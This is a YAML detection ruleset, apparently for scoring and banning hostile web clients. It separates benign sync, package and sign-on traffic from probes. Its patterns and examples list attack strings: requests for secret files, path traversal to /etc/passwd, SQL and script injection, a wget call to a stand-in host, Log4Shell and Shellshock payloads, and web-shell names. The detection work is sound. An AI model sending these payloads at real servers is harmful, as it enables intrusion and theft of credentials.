profile: generic
version: "1"
description: Attacks that reach every site, and the ordinary software that resembles them.

# The groups probe and evasion double a score. 40 points throttle a stranger and 70 ban it.
rules:
  # Ordinary software

  - id: webdav-write
    description: A sync client stored or listed a file
    methods: [PROPFIND, PROPPATCH, MKCOL, PUT, MOVE, COPY, DELETE, LOCK, UNLOCK, REPORT]
    status_codes: [207, 201, 204]
    action: exempt
    examples:
      match: ["PUT /files/app/.env 201", "PROPFIND /dav/app/.git/config 207"]
      miss: ["PUT /shell.php 405", "GET /.env 204"]

  - id: webdav-lookup
    description: A sync client looked for a file before storing it
    pattern: '^/[^/]+/.'
    methods: [PROPFIND, MKCOL, LOCK, UNLOCK]
    status_codes: [404, 200, 301, 405, 409]
    action: exempt
    examples:
      match: ["PROPFIND /share/app/.env 404"]
      miss: ["GET /share/app/.env 404", "PROPFIND /.env 404"]

  - id: webdav-challenge
    description: A sync client was asked for its password before it had sent one
    pattern: '^/[^/]+/.'
    also: {user: '^$'}
    methods: [PROPFIND, PROPPATCH, MKCOL, PUT, MOVE, COPY, DELETE, LOCK, UNLOCK, REPORT]
    status_codes: [401]
    action: exempt
    examples:
      match: ["PROPFIND /share/app/.env 401"]
      miss: ["PROPFIND /share/app/ 401 user=ada"]

  - id: storage-write
    description: A storage client stored a file, or checked whether it is there
    pattern: '^/[^/.]+/.'
    also:
      user_agent: &storage-client '^(?:aws-cli/|aws-sdk-|Boto3?/|MinIO|rclone/|restic/|s3fs/|Cyberduck/|WinSCP/|gvfs/|davfs2/|Microsoft-WebDAV|WebDAVFS/|Duplicati)'
    methods: [HEAD, PUT, DELETE]
    action: exempt
    examples:
      match: ["HEAD /bucket/app/.env 404 agent=aws-cli/2.17.0"]
      miss: ["HEAD /.git/config agent=aws-cli/2.17.0", "HEAD /app/.env agent=curl/8.5.0"]

  - id: storage-lookup
    description: A storage client or a desktop looked for a file that is not there
    match_target: user_agent
    pattern: *storage-client
    status_codes: [404, 401, 403]
    expected: true
    examples:
      match: ["WebDAVFS/3.0.0 (03008000) Darwin/24.5.0"]
      miss: ["Mozilla/5.0 rclone/v1.68.0"]

  - id: single-sign-on
    group: auth
    description: A sign-on service accepted a password, and sent the user back to the application
    pattern: '(?i)/(?:cas|saml2?|sso|idp|login-actions)/(?:[^/]+/)*(?:login|signin|authenticate)/?$'
    methods: [POST]
    status_codes: [302, 303]
    expected: true
    examples:
      match: ["POST /cas/login?service=https://app.example/ 302", "POST /realms/staff/login-actions/authenticate 302"]
      miss: ["POST /cas/login 401", "POST /login 302"]

  - id: signed-in-file
    description: A signed-in user opened a file in their own storage
    pattern: '(?i)^/(?:[^/]+/)?(?:dav|webdav|seafdav|files|shares?|svn|repos?|repository|artifactory)/.'
    also: {user: '.'}
    status_codes: [200, 206, 304]
    action: exempt
    examples:
      match: ["/webdav/app/.env 200 user=ada"]
      miss: ["/webdav/app/.env 200", "/.env 200 user=ada"]

  - id: article-title
    description: A wiki page or tag is named after a file
    pattern: '(?i)^/(?:[a-z]{2}/)?(?:wiki|title|tags?|topics?|questions/tagged)/[^/]*\.[a-z][^/]*/?$'
    status_codes: [200, 304]
    action: exempt
    examples:
      match: ["/wiki/.htpasswd 200", "/tag/wp-config.php/ 200"]
      miss: ["/wiki/.env 404", "/wiki/.git/config 200"]

  - id: git-over-plain-http
    description: git cloned a repository that is published as plain files
    pattern: '^/.+/\.git/'
    also: {user_agent: '^git/'}
    action: exempt
    examples:
      match: ["/code/tool/.git/info/refs agent=git/2.47.0"]
      miss: ["/.git/config agent=git/2.47.0", "/code/tool/.git/config agent=curl/8.5.0"]

  - id: discovery-file
    description: Software looked for an optional file at its standard place
    pattern: '(?i)^/(?:\.well-known/|autodiscover/|mail/config-v1|microsoft-server-activesync|ews/exchange\.asmx|mapi/|(?:app-)?ads\.txt$|sellers\.json$|(?:robots|humans|security|llms|llms-full)\.txt$|browserconfig\.xml$|apple-app-site-association$|[a-z_-]*sitemap[^/]*$)'
    unless: {normalized_path: '(?i)\.ph(?:p|tml)'}
    status_codes: [404, 401, 403, 405]
    expected: true
    examples:
      match: ["/.well-known/acme-challenge/Xk3 404", "POST /Autodiscover/Autodiscover.xml 401", "/app-ads.txt 404"]
      miss: ["/.well-known/about.php 404", "/admin/ 404"]

  - id: federation-lookup
    description: Another server or a chat app asked about an account, a room or a file that is gone
    pattern: '^/(?:_matrix/|(?:users/[^/]+/)?inbox$|users/[^/]+/statuses/|xrpc/)'
    unless: {normalized_path: '(?i)\.ph(?:p|tml)'}
    status_codes: [404, 401, 403]
    expected: true
    examples:
      match: ["/_matrix/client/v3/profile/@ada:site.example 404", "POST /users/ada/inbox 401"]
      miss: ["/users/admin 404"]

  - id: route-prefetch
    description: A page fetched a link's data ahead of the click, or Go asked which part of a path is a module
    match_target: raw_target
    pattern: '[?&](?:_rsc=|go-get=1)|/_next/data/|/page-data\.json|/_payload\.json|/__data\.json'
    unless: {normalized_path: '(?i)\.ph(?:p|tml)'}
    status_codes: [404, 403]
    expected: true
    examples:
      match: ["/pricing?_rsc=1a2b 404", "/page-data/about/page-data.json 404"]
      miss: ["/shell.php?_rsc=1 404"]

  - id: package-lookup
    description: A package manager asked each of its sources for a package
    pattern: '\.(?:pom|jar|aar|module|sha1|sha256|sha512|md5|asc|narinfo|whl|nupkg|gem|deb|rpm|apk|conda|crate|sig|pkg\.tar\.zst)$|/src/contrib/|/pypi/[^/]+/|\.pdb/|/-/[^/]+\.tgz$|/maven-metadata\.xml$|/@v/|/@latest$|^/v2/.+/(?:blobs|manifests|referrers)/|/simple/[^/]+/$|/dists/|/repodata/|/buildid/|/p2/.+\.json$'
    unless: {normalized_path: '(?i)\.ph(?:p|tml)'}
    status_codes: [404, 401, 403]
    expected: true
    examples:
      match: ["/maven/org/acme/lib/1.0/lib-1.0.pom 404", "HEAD /v2/app/blobs/sha256:9f86 404", "/simple/requests/ 404"]
      miss: ["/backup.zip 404", "/v2/_catalog 404"]

  - id: unguessable-name
    description: Asked for something by a digest or a UUID, which nobody finds by guessing
    pattern: '(?i)[0-9a-f]{32}|[0-9a-f]{8}-[0-9a-f]{4}-[0-9a-f]{4}-[0-9a-f]{4}-[0-9a-f]{12}'
    unless: {normalized_path: '(?i)\.ph(?:p|tml)$'}
    methods: [GET, HEAD]
    status_codes: [404, 401, 403]
    expected: true
    examples:
      match: ["/Items/cd613e30-d8f1-6adf-91b7-584a2265b1f5/Images/Primary 404", "/index.php/thumb/9e107d9d372bb6826bd81d3542a419d6 404"]
      miss: ["/9e107d9d372bb6826bd81d3542a419d6.php 404", "/users/7 404"]

  - id: package-manager
    description: A package manager, a version-control client or a desk phone is challenged, or finds nothing
    match_target: user_agent
    pattern: '^(?:git/|git-lfs/|JGit/|SVN/|mercurial/|npm/|pnpm/|yarn/|Bun/|pip/|uv/|poetry/|conda/|Composer/|cargo[ /]|bundler/|NuGet|Apache-Maven/|Gradle/|docker/|containerd/|Helm/|Debian APT|libdnf|pacman/|Homebrew/|Yealink |Grandstream |Fanvil |FileTransport Poly)'
    status_codes: [404, 401, 403]
    expected: true
    examples:
      match: ["git/2.47.0", "npm/10.8.2 node/v22.9.0 linux x64"]
      miss: ["python-requests/2.32.3"]

  # Files that should never be served

  - id: secret-file
    group: probe
    description: Asked for a file that holds passwords or keys
    pattern: '(?i)/\.env(?:$|[^a-z]|rc$)|/(?:config|app|aws|prod|production|dev|local|docker|secrets?|sendgrid|twilio|stripe)\.env$|/\.(?:aws|ssh|kube|docker|gnupg|azure|circleci)/|/\.(?:htpasswd|npmrc|netrc|pypirc|pgpass|s3cfg|boto|ftpconfig|git-credentials|my\.cnf|remote-sync\.json|(?:bash|zsh|mysql|psql)_history)|/id_(?:rsa|dsa|ecdsa|ed25519)$|/sftp-config\.json$|/\.vscode/(?:sftp|ftp-sync)\.json$|/terraform\.tfstate|/config/master\.key$'
    score: 20
    linkable: true
    lasting: true
    examples:
      match: ["/.env", "/api/.env.production 301", "/%2e%65nv", "/.aws/credentials", "/backup/id_rsa", "/.vscode/sftp.json"]
      miss: ["/blog/never-commit-your-.env-file", "/.environment", "/keys/id_rsa.pub", "/docs/env"]

  - id: version-control-file
    group: probe
    description: Asked for the site's version-control data, which holds its source code
    pattern: '(?i)/\.(?:git|svn|hg|bzr)(?:/|$)|/\.gitconfig$|/CVS/(?:Root|Entries)$'
    score: 20
    linkable: true
    lasting: true
    examples:
      match: ["/.git/config", "/./.GIT//HEAD", "/app/.svn/wc.db"]
      miss: ["/team/app.git/info/refs", "/.github/logo.png", "/.gitignore"]

  - id: source-backup
    group: probe
    description: Asked for an editor's leftover copy of a script or its settings
    pattern: '(?i)\.(?:php|inc|aspx?|jsp|py|rb|ini|conf|config|ya?ml)(?:~|[._-](?:bak|backup|bkp|old|orig|save|swp|swo|tmp|copy|suspected)[0-9]*)$'
    score: 18
    linkable: true
    lasting: true
    examples:
      match: ["/config.php.bak", "/index.php~", "/.settings.py.swp"]
      miss: ["/config.php", "/blog/old"]

  - id: site-backup
    group: probe
    description: Guessed at the name of a backup of the site or its database
    pattern: '(?i)^/(?:(?:backups?|bak|db|sql|dumps?|old|tmp|temp)/)?(?:backups?|bak|db|database|dump|mysql|sql|data|site|website|web|www|wwwroot|html|htdocs|public_html|localhost|old|users)(?:[._-]?(?:backup|dump|full|old))?\.(?:sql|sqlite3?|db|bak|zip|rar|7z|tar|tgz|gz)(?:\.(?:gz|bz2|xz|zip))?$'
    unless: {user: '.'}
    score: 15
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/backup.sql", "/www.tar.gz 404", "/backups/db_full.sql.gz"]
      miss: ["/downloads/tool-1.2.tar.gz", "/backups/db_20260310.sql.gz", "/backup.sql user=ada"]

  - id: missing-backup
    group: probe
    description: Looked for an archive, a dump or an old copy of the site that is not there
    pattern: '(?i)^/(?:[^/]+\.(?:zip|rar|7z|tar|tgz|gz|bz2)|(?:backups?|bak|bk|old|old[_-]?site|new|temp|tmp|test|dev|staging|demo|wp|wordpress)/?)$|\.(?:sql|sql\.gz|sqlite3?|mdb|bak|old|orig|swp)$'
    unless: {referer: '^https?://[^/]+/.'}
    status_codes: &absent [404, 403, 406, 410, 418, 444]
    score: 5
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/example.com.zip 404", "HEAD /old 404", "/exports/shop.sql 403"]
      miss: ["/downloads/tool-1.2.zip 404", "/report.zip 200", "/report.zip 404 referer=https://site.example/reports"]

  - id: settings-file
    group: probe
    description: Looked for a file of settings or build data that the site does not publish
    pattern: '(?i)/(?:(?:config|configuration|settings|secrets?|credentials|database|parameters|application|appsettings|aws|env|serverless|docker-compose|service-?account)(?:[._-][a-z]+)?\.(?:json|ya?ml|ini|toml|properties|py|inc|env)|web\.config|dockerfile|composer\.(?:json|lock)|package(?:-lock)?\.json|(?:error|debug|access)[._]log|(?:server|private|privkey)\.(?:key|pem)|gitconfig|credentials|\.(?:htaccess|ds_store|gitignore|gitmodules|gitlab-ci\.yml|travis\.yml|bashrc|profile))$|/(?:WEB-INF|META-INF|\.idea|\.vscode|\.config|\.github)/|[/._]env(?:\.[a-z.]+)?$|/(?:aws|secrets|credentials)(?:[._-][a-z]+)?\.js$|^/(?:var/(?:www|log|lib)|usr/(?:share|local)|etc/(?:nginx|apache2|httpd|mysql|ssh))/'
    unless: {normalized_path: '/api/v[0-9]'}
    status_codes: [404, 301, 302, 307, 308, 400, 403, 406, 410, 418, 444]
    score: 9
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/config/database.yml 404", "/docker-compose.prod.yml 403", "/WEB-INF/web.xml 404"]
      miss: ["/config.json 200", "/manifest.json 404", "/api/v1/settings.json 403"]

  # Other people's software

  - id: known-exploit
    group: probe
    description: Tried a well-known way of breaking into a server or a router
    pattern: '(?i)/eval-stdin\.php|/(?:hnap1|boaform|gponform|alfacgiapi|alfa_data)(?:/|$)|/cgi-bin/(?:luci/;stok|php5?(?:-cgi)?(?:\.exe)?$)|/php-cgi/php-cgi\.exe|/wls-wsat/|/_async/asyncresponseservice|/invoker/jmxinvokerservlet|/tmui/login\.jsp/\.\.|/remote/fgt_lang|/vpns/cfg/smb\.conf|/ecp/current/exporttool/|/sdk/weblanguage|/device\.rsp$|/ctrlt/deviceupgrade|/w00tw00t\.|/muieblackcat$|/tmunblock\.cgi|/winnt/system32/cmd\.exe|/(?:scripts|msadc)/root\.exe|/default\.ida$|/mifs/\.;|/picsdesc\.xml$|^/bin/(?:ba)?sh$'
    score: 35
    lasting: true
    examples:
      match: ["/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php", "POST /HNAP1/", "/boaform/admin/formLogin"]
      miss: ["/blog/phpunit-basics", "/cgi-bin/man.cgi"]

  - id: web-shell
    group: probe
    description: Looked for a back door that intruders plant on sites
    pattern: '(?i)/(?:c99|c100|r57|wso[0-9.]*|b374k|alfa(?:new|-rex|[0-9]*)|indoxploit|webshell|backdoor|shell[0-9]*|priv8|0byte|gel4y|xleet|leafmailer)\.(?:php[0-9]?|phtml|aspx?|jsp)$|/\.(?:well-known|tmb|trash[0-9]*)/.*\.ph(?:p[0-9]?|tml)$'
    score: 18
    linkable: true
    distinct: true
    lasting: true
    examples:
      match: ["/wso.php", "/images/c99.php 404", "/.well-known/pki-validation/index.php"]
      miss: ["/seashell.php", "/alfa-romeo.php", "/.well-known/security.txt"]

  - id: debug-page
    group: probe
    description: Looked for a diagnostic page that gives away the server's settings
    pattern: '(?i)/(?:_?php[_-]?info[0-9]*(?:\.php[0-9]?)?|actuator/(?:env|heapdump|configprops|mappings|beans|gateway|httptrace|threaddump|logfile|jolokia)(?:/.*)?|_profiler(?:/|/latest|/open|/empty/.*)?|app_dev\.php/?|debug/default/view|elmah\.axd|trace\.axd|@vite/env|_all_dbs)$'
    unless: {user_agent: '^ReactorNetty/'} # Spring Boot Admin
    score: 15
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/phpinfo.php", "/api/actuator/env 404", "/_profiler/phpinfo"]
      miss: ["/actuator/health", "/blog/phpinfo-explained"]

  - id: absent-console
    group: probe
    description: Looked for the control panel of software that this site does not run
    pattern: &console '(?i)/(?:php-?my-?admin[^/]*|pma(?:20[0-9]{2}|[0-9])?|myadmin|mysqladmin|mysqlmanager|dbadmin|sqladmin|sqlmanager|websql|mysqldumper[^/]*|adminer[^/]*|phppgadmin|sqlitemanager|actuator|jolokia|jmx-console|web-console|(?:host-)?manager/(?:html|text|status)|solr/admin|geoserver/web|nacos|axis2|cfide|webfig|goform|kcfinder|elfinder|fckeditor|tinybrowser|responsive_?filemanager|filemanager|uploadify|jquery-file-upload|phpunit|debug/pprof|server-(?:status|info))(?:/|$)|^/(?:\+csco[et]\+|dana-na|global-protect|ssl-vpn|sslvpn|remote/log(?:in|incheck)|vpn/index\.html|owa/auth|ecp|rdweb|mgmt/tm|containers/json|v2/_catalog|_cat/indices|latest/meta-data|console/login|api/jsonws|druid/index\.html|telerik\.web\.ui[^/]*|info\.php)(?:/|$)|^/(?:geoserver|zabbix|cacti|nagios|xampp|hudson|jenkins/script|solr)/?$'
    unless: &console-part {normalized_path: '(?i)\.(?:css|js|png|gif|jpg|svg|ico|woff2?|map)$|/actuator/(?:health|info|prometheus)'}
    status_codes: [404, 301, 308, 400, 403, 406, 410, 418, 444]
    score: 12
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/phpMyAdmin-5.2/index.php 404", "/manager/html 404", "/+CSCOE+/logon.html 404"]
      miss: ["/phpmyadmin/index.php 200", "/phpmyadmin/themes/logo.png 404", "/actuator/health 404", "/plants/cacti/ 404", "/geoserver/wms 400"]

  # A console that is there answers like this too.
  - id: closed-console
    group: probe
    description: Tried one control panel after another, and was let into none
    pattern: *console
    unless: *console-part
    status_codes: [302, 303, 307, 401]
    score: 6
    weak: true
    distinct: true
    examples:
      match: ["/phpmyadmin/ 302", "/manager/html 401"]
      miss: ["/phpmyadmin/ 200"]

  - id: leftover-script
    group: probe
    description: Looked for a test, set-up or upload script that may have been left on the site
    pattern: &leftover '(?i)/(?:kcfinder|elfinder|fckeditor|mysqldumper[^/]*)/.*\.php$|/(?:[a-z0-9]|[0-9]{2,3}|xx+|test[0-9]*|te?mp|php|pi|infos?|up|upl|uploader|cmd|sql|db|database|config(?:\.inc)?|configuration|setup|install(?:er)?|xmlrpc)\.php[0-9]?$'
    unless: {referer: '^https?://[^/]+/.'}
    status_codes: *absent
    score: 9
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/test.php 404", "/admin/scripts/setup.php 404", "/1.php 403"]
      miss: ["/contact.php 404", "/test.php 200", "/chapter/2.php 404 referer=https://site.example/book"]

  - id: missing-script
    group: probe
    description: Asked for one script after another that the site does not have
    pattern: '(?i)\.(?:php[0-9]?|phtml|phar|aspx?|ashx|jspx?|cgi|cfm)$|^/cgi-bin/.'
    unless: {user_agent: &phone-app '^(?:okhttp/|Dalvik/|Dart/)| CFNetwork/|Alamofire/'}
    status_codes: *absent
    score: 5
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/qxzv.php 404", "/cgi-bin/status 404"]
      miss: ["/index.php 200", "/old-page.html 404", "/index.php/news/7 404", "/app/orders.php 403 agent=okhttp/4.12.0"]

  # Many sites answer every path with their front page.
  - id: answered-leftover
    group: probe
    description: Opened one test, set-up or upload script after another, and nothing else
    pattern: *leftover
    also: {referer: '^$', query_string: '^$', user: '^$'}
    unless: {user_agent: *phone-app}
    methods: [GET, HEAD]
    status_codes: [200, 301, 302, 307, 308]
    score: 4
    weak: true
    distinct: true
    lasting: true
    examples:
      match: ["/x.php 200", "/admin/kcfinder/upload.php 302"]
      miss: ["/r.php?id=7 200", "/setup.php 200 referer=https://site.example/"]

  - id: redirected-script
    group: probe
    description: Asked for one script after another and was sent away each time
    pattern: '(?i)\.(?:php[0-9]?|phtml)$'
    also: {referer: '^$', query_string: '^$'}
    unless: {user_agent: *phone-app, normalized_path: '/(?:wp-)?admin/[^/]+$'} # tabs that outlived a session
    methods: [GET, HEAD]
    status_codes: [301, 302, 303, 307, 308, 401]
    score: 3
    weak: true
    distinct: true
    examples:
      match: ["/qxzv.php 301"]
      miss: ["/viewtopic.php?t=7 301", "/logout.php 302 referer=https://site.example/"]

  # Traversal and injection

  - id: encoded-traversal
    group: evasion
    description: Tried to climb out of the site's folder with a disguised ../
    match_target: raw_target
    pattern: '(?i)^[^?]*[/\\](?:\.%2e|%2e\.|%2e%2e)(?:/|%2f|%5c)|^[^?]*(?:/\.\.;|\.\.(?:%2f|%5c|\\)\.\.)|%252e%252e(?:/|%(?:25)?(?:2f|5c))|\.\.%25(?:2f|5c)\.\.|%c0%ae%c0%ae|\.\.%c[01]%(?:af|9c|1c)|%%32%65|%u002e%u002e'
    score: 20
    lasting: true
    examples:
      match: ["/cgi-bin/.%2e/.%2e/bin/ls", "/a/..;/manager/", "/get?f=%252e%252e%252fx", "/static/..%2f..%2fapp.py"]
      miss: ["/css/../img/logo.png", "/login?next=..%2Fhome", "/compare/v1...v2", "/list?word=%C0%AF", "/?next=wait%252E%252E%252E"]

  - id: system-file
    group: probe
    description: Tried to read a file of the server's operating system
    match_target: decoded_path
    pattern: '(?i)(?:^|\.\.|@fs)[/\\]+(?:etc[/\\](?:passwd|shadow|hosts)|proc/self/|windows[/\\]win\.ini|boot\.ini)'
    score: 20
    lasting: true
    examples:
      match: ["/static/../../../etc/passwd", "/etc/shadow"]
      miss: ["/docs/etc/passwd", "/etc/designs/site.css"]

  - id: file-inclusion
    group: probe
    description: Tried to make a page read one of the server's private files
    match_target: query_string
    pattern: '(?i)(?:\.\.|=|file:)[/\\]*(?:etc[/\\](?:passwd|shadow)|proc/self/|windows[/\\]win\.ini)|\.\./(?:\.env|wp-config\.php)|php://(?:input|filter)|(?:expect|phar|gopher)://|//169\.254\.169\.254'
    unless: &free-text {query_string: '(?i)[?&](?:s|q|query|search[a-z_]*|keys|keywords?|term|text|prompt|sql|sql_query|where|cql_filter|action_name|dt)='}
    score: 18
    lasting: true
    examples:
      match: ["/view?file=../../etc/passwd", "/?page=php://filter/resource=index"]
      miss: ["/?s=%2Fetc%2Fpasswd", "/files?dir=../photos"]

  - id: deep-traversal
    group: probe
    description: Tried to make a page read a file far outside its folder
    match_target: query_string
    pattern: '(?:\.\.[/\\]+){4}'
    unless:
      query_string: '(?i)[?&](?:s|q|query|search[a-z_]*)=|etc[/\\]passwd|\.\./[\w /%.-]*\w\.(?:jpe?g|png|gif|webp|svg|css|js|pdf|mp[34])(?:&|$)'
    score: 18
    lasting: true
    examples:
      match: ["/x?f=..%2F..%2F..%2F..%2Fapp"]
      miss: ["/thumb.php?src=../../../../uploads/a.jpg&w=90", "/files?dir=../photos"]

  - id: remote-inclusion
    group: probe
    description: Tried to make a page run a script from another server
    match_target: query_string
    pattern: '(?i)=(?:https?|ftp)://[^&?]+\.(?:txt|gif|jpg|dat)\?+$|[?&](?:mosconfig_absolute_path|globals\[[a-z_]+\]|_server\[document_root\])='
    score: 12
    lasting: true
    examples:
      match: ["/index.php?page=http://198.51.100.9/id.txt??", "/a.php?mosConfig_absolute_path=x"]
      miss: ["/out?url=https://site.example/notes.txt"]

  - id: injection-in-path
    group: probe
    description: Tried to slip database commands or a script into a page's address
    match_target: decoded_path
    pattern: '(?i)[''"0-9)][ +]+(?:(?:or|and)[ +]+(?:(?:pg_)?sleep\([0-9]|[0-9]+=[0-9])|union[ +]+(?:all[ +]+)?select[ +])|<script>|<(?:img|svg)[ /][^>]*\bon(?:error|load)='
    unless: {normalized_path: '(?i)/(?:search|tags?|wiki)/'}
    score: 15
    lasting: true
    examples:
      match: ["/item/7%27%20AND%20SLEEP(5)--", "/a/%3Cscript%3Ealert(1)"]
      miss: ["/search/%27%20or%201=1", "/news/2024%20union%20selection"]

  - id: sql-injection
    group: probe
    description: Tried to slip database commands into a page's parameters
    match_target: query_string
    pattern: '(?i)union(?:[\s(+]|/\*.*?\*/)+(?:all(?:[\s+]|/\*.*?\*/)+)?select(?:[\s(+]|/\*)|\b(?:pg_)?sleep\(\s*[0-9]|benchmark\([0-9]|waitfor\s+delay|extractvalue\(|updatexml\(|information_schema\.|dbms_pipe\.|xp_cmdshell|convert\(int,|\(select\s*\(?case\s+when|\bch(?:a)?r\([0-9]+\)\s*(?:\|\||\+)\s*ch|[''"0-9)]\s+(?:or|and)\s+[''"(]?[0-9]+[''"]?\s*=\s*[''"(]?[0-9]|''\s*(?:or|and)\s*''[a-z0-9]*''\s*=\s*''|\border\s+by\s+[0-9]+\s*(?:--|#)'
    unless: *free-text
    score: 18
    lasting: true
    examples:
      match: ["/?id=1+UnIoN/**/SeLeCt+1,2", "/item?id=1%27+or+%271%27=%271", "/item?id=7+AND+SLEEP(5)", "/item?id=7+and+1=2"]
      miss: ["/?s=union+select", "/news?topic=union+selection", "/adminer.php?sql=select+1+union+select+2", "/odata?$filter=a+eq+1+and+b+eq+2"]

  - id: script-injection
    group: probe
    description: Tried to slip a script into a page's parameters
    match_target: query_string
    pattern: '(?i)<script[\s>/]|<(?:img|svg|body|iframe|details)[\s/][^>]*\bon(?:error|load|toggle)\s*=|javascript:(?:alert|confirm|prompt)\b'
    unless: *free-text
    score: 15
    lasting: true
    examples:
      match: ["/?name=%3Cscript%3Ealert(1)%3C/script%3E", "/?x=%22%3E%3Csvg/onload=alert(1)%3E"]
      miss: ["/?q=%3Cscript%3E+tag", "/?lang=javascript"]

  - id: command-injection
    group: probe
    description: Tried to make the server run a command
    match_target: query_string
    pattern: '(?i)(?:[;|`]|\$\(|&&)\s*(?:(?:wget|curl|tftp|nslookup)\s+\S|cat\s+/|cd\s+/tmp|chmod\s|rm\s+-rf|uname\s+-|whoami\b|/bin/(?:ba)?sh)|\$\{ifs\}|\b(?:shell_exec|passthru|base64_decode|file_put_contents|ini_set|phpinfo|md5)\(|<\?php|\{\{7\*7\}\}'
    unless: *free-text
    score: 18
    lasting: true
    examples:
      match: ["/ping?host=x;wget+http://198.51.100.9/a", "/shell?cd+/tmp;rm+-rf+*", "/?a=%3C?php+phpinfo()"]
      miss: ["/list?tools=curl|wget", "/css?family=Roboto|Open+Sans"]

  - id: framework-exploit
    group: probe
    description: Tried a well-known way of making a web framework run the sender's code
    match_target: raw_target
    pattern: '(?i)allow_url_include(?:=|%3d)|auto_prepend_file(?:=|%3d)|think(?:\\|%5c)+(?:app|container)/invokefunction|pearcmd&|class\.module\.classloader\.|(?:\$|%24)(?:\{|%7b)(?:jndi(?::|%3a)[a-z]+(?::|%3a)|(?:\$|%24)(?:\{|%7b))|(?:#|%23)_memberaccess|java\.lang\.runtime(?:@|%40)|[?&]redirect(?:action)?:(?:\$|%24|%25)(?:\{|%7b)'
    score: 18
    lasting: true
    examples:
      match: ["POST /x?%ADd+allow_url_include%3d1", "/?s=/index/\\think\\app/invokefunction", "/?x=${jndi:ldap://a.example/a}"]
      miss: ["/docs/allow_url_include", "/?s=jndi"]

  - id: attack-in-search
    group: probe
    description: Sent one attack after another through the site's search box
    match_target: query_string
    pattern: '(?i)[''")0-9]\s*union\s+(?:all\s+)?select|[''")]\s*(?:or|and)\s+[^\s&]+=|sleep\([0-9]|waitfor\s+delay|\.\./\.\./|alert\(|onerror='
    also: {query_string: '(?i)[?&](?:s|q|search[a-z_]*|keys|keywords?|term)='}
    unless: {normalized_path: '(?i)/api/|/query$|/select$'}
    score: 4
    weak: true
    examples:
      match: ["/?s=x%27+union+select+1", "/search?q=../../etc/passwd", "/item?q=a&id=7+union+select+1"]
      miss: ["/?s=union+select", "/?s=%2Fetc%2Fpasswd"]

  - id: null-byte
    group: evasion
    description: Hid a control character in the address, to cut it short or add a header
    match_target: raw_target
    pattern: '(?i)^[^?]*%00|%0d%0a(?:set-cookie|location)(?::|%3a)'
    score: 8
    distinct: true
    examples:
      match: ["/upload.php%00.jpg", "/?r=%0d%0aSet-Cookie:a=b"]
      miss: ["/?text=one%0D%0Atwo", "/sale/100%25"]

  # Tools and other protocols

  - id: scanner-agent
    group: probe
    description: Named itself as a tool that searches sites for weaknesses
    match_target: user_agent
    pattern: '(?i)sqlmap|nikto|\bnuclei\b|wpscan|joomscan|droopescan|acunetix|netsparker|nessus|openvas|nmap scripting|masscan|zgrab|dirbuster|gobuster|feroxbuster|dirsearch|fuzz faster|wfuzz|\(hydra\)|havij|commix|zmeu|morfeus|l9explore|l9tcpid|mozlila/'
    score: 18
    lasting: true
    examples:
      match: ["sqlmap/1.8#stable (https://sqlmap.org)", "Mozilla/5.0 zgrab/0.x", "Fuzz Faster U Fool v2.1.0"]
      miss: ["curl/8.5.0", "python-requests/2.32.3", "NucleicReader/2.0"]

  - id: attack-in-agent
    group: probe
    description: Put an attack in the place of the browser's name
    match_target: user_agent
    pattern: '(?i)\$\{(?:jndi|\$\{)|\(\) \{ ?:|<\?php|<script|jdatabasedriver|union\s+select|sleep\([0-9]|waitfor delay'
    score: 35
    lasting: true
    examples:
      match: ["${jndi:ldap://a.example/a}", "() { :; }; /bin/id"]
      miss: ["Mozilla/5.0 (X11; Linux x86_64; rv:140.0) Gecko/20100101 Firefox/140.0"]

  - id: other-protocol
    group: probe
    description: Spoke something other than HTTP to the web server
    match_target: not_http
    pattern: '(?s).{3}'
    unless: {not_http: '^(?:\x16\x03|\\x16\\x03|(?:GET|HEAD|POST|PUT) [/ ]|- |<BADREQ>|PROXY )'} # HAProxy logs an unused connection as <BADREQ>
    score: 8
    weak: true
    lasting: true
    examples:
      match: ["SSH-2.0-Go", '{"id":1,"method":"mining.subscribe"}']
      miss: ["-", "- - HTTP/1.1", "<BADREQ>", "GET /a very long address that was cut"]

  # A browser does this a few times when given https:// with the wrong port.
  - id: tls-on-plain-port
    description: Kept starting encrypted connections on the unencrypted port
    match_target: not_http
    pattern: '^(?:\x16\x03|\\x16\\x03)'
    rate_limit: 2/minute
    burst: 8
    score: 10
    weak: true
    examples:
      match: ["\x16\x03\x01\x02"]
      miss: ["SSH-2.0-Go"]

  - id: proxy-request
    group: probe
    description: Tried to use the site as a proxy to reach another one
    match_target: raw_target
    pattern: '(?i)^https?://[^/]*(?:\b(?:google|bing|baidu|yahoo|qq|ipify|ip-api|ipinfo|httpbin|ifconfig)\.[a-z]{2,3}(?::[0-9]+)?(?:/|$)|/.*(?:azenv|proxyjudge|proxy[_-]?check|testproxy))'
    score: 12
    lasting: true
    examples:
      match: ["http://www.google.com/", "http://judge.example/azenv.php"]
      miss: ["http://site.example/news", "/out?to=http://www.google.com/"]

  - id: refused-proxy-request
    group: probe
    description: Kept asking for pages of other sites, as if this one were a proxy
    match_target: raw_target
    pattern: '^https?://'
    status_codes: [400, 403, 404, 405, 421, 444]
    score: 4
    weak: true
    examples:
      match: ["http://other.example/ 400"]
      miss: ["http://site.example/ 200"]

  # Guessing

  - id: login-refused
    group: auth
    description: Kept sending passwords that were refused
    pattern: &login '(?i)/(?:(?:user|admin|do|ajax)[_-]?)?(?:log[_-]?[io]n|sign[_-]?in|authenticate(?:byname)?|login[_-]check|j_(?:spring_)?security_check)(?:\.[a-z]{2,6}|/index\.php)?/?$'
    methods: [POST]
    status_codes: [401, 400, 403, 422, 429]
    rate_limit: 12/day
    burst: 10
    score: 10
    lasting: true
    examples:
      match: ["POST /login 401", "POST /api/v1/users/sign_in 422", "POST /Account/Login.aspx 403"]
      miss: ["POST /login 302", "GET /login 401", "POST /auth/refresh 401"]

  # Many sites answer a wrong password with the form again. A real browser says which page it was on.
  - id: login-without-form
    group: auth
    description: Kept sending passwords while posing as a browser, without opening the login page
    pattern: *login
    also: {referer: '^$', user_agent: '^Mozilla/'}
    unless: {normalized_path: '(?i)/(?:api|rest|v[0-9]+)/'}
    methods: [POST]
    status_codes: [200]
    rate_limit: 12/day
    burst: 10
